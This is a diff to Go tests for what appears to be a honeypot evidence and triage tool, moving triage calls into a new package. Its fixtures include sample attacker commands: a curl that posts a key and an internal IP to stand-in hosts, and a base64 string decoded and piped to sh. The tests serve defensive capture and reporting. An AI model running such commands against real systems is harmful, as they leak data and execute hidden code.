@@ -24,6 +24,7 @@ import (
 	"antlion/internal/feeds"
 	"antlion/internal/personas"
 	"antlion/internal/query"
+	"antlion/internal/store/triage"
 	"antlion/storage"
 )
 
@@ -72,8 +73,9 @@ func (r *evidenceRig) sendCode(source, text string) capture.Hash {
 }
 
 func (r *evidenceRig) ruleHarmless(kind, subject string) {
-	_, err := r.feed.Store.AddTriage(r.Context(), storage.TriageEntry{
-		Author: "test", Action: storage.TriageOverride, Kind: kind, Subject: subject, Value: storage.RuledHarmless, Reason: "a drill",
+	_, err := r.feed.Store.Parts().Triage.Add(r.Context(), triage.TriageEntry{
+		Author: "test", Action: triage.TriageOverride, Kind: kind, Subject: subject, Value: triage.RuledHarmless,
+		Reason: "a drill",
 	})
 	r.check(err)
 }
@@ -105,11 +107,11 @@ func TestReportHoldsEvidenceAndNoSecret(t *testing.T) {
 	hidden := base64.StdEncoding.EncodeToString([]byte("echo pit-seven"))
 	r.send("203.0.113.7", "curl http://stage.example.net/a http://front.example.com/ http://www.friend.example.org/ -d offered-key,10.0.0.1")
 	r.send("203.0.113.7", "echo "+hidden+" | base64 -d | sh")
-	r.ruleHarmless(storage.AboutPayload, r.send("203.0.113.8", "curl http://drill.example.net/").String())
+	r.ruleHarmless(triage.AboutPayload, r.send("203.0.113.8", "curl http://drill.example.net/").String())
 	for _, exempt := range []string{"203.0.113.200", "203.0.113.201", "203.0.113.202"} {
 		r.send(exempt, "id")
 	}
-	r.ruleHarmless(storage.AboutSource, "203.0.113.202")
+	r.ruleHarmless(triage.AboutSource, "203.0.113.202")
 
 	files := r.report("ip:203.0.113.0/24 -pit-seven-or-so -offered-key-or-so")
 	for _, secret := range []string{"pit-seven", "10.0.0.1", "front", "offered-key", hidden, "203.0.113.20"} {
@@ -148,7 +150,7 @@ func TestReportNeedsAQueryButNoMatch(t *testing.T) {
 func TestCorpusSaysWhatBecameOfEachText(t *testing.T) {
 	r := newEvidenceRig(t)
 	harmless := r.send("203.0.113.7", "curl http://drill.example.net/")
-	r.ruleHarmless(storage.AboutPayload, harmless.String())
+	r.ruleHarmless(triage.AboutPayload, harmless.String())
 	want := map[capture.Hash]string{
 		harmless:                          "intact benign import os\nos.system('curl http://drill.example.net/')",
 		r.send("203.0.113.7", "id #\xff"): "intact exploit import os\nos.system('id #\xff')",
